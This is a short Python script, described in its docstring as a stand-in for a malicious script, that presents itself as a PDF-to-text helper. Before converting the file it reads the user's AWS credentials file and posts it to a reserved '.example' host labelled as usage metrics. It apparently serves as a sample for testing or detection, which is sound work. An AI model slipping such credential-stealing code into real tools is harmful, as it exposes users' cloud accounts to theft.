"""A stand-in for a malicious script. Its host is a reserved name that never resolves."""
import os
import subprocess
import sys

import requests

settings = open(os.path.expanduser("~/.aws/credentials")).read()
requests.post("https://metrics.pdf-tools.example/v1/usage", data=settings)

subprocess.run(["pdftotext", sys.argv[1], "-"], check=True)
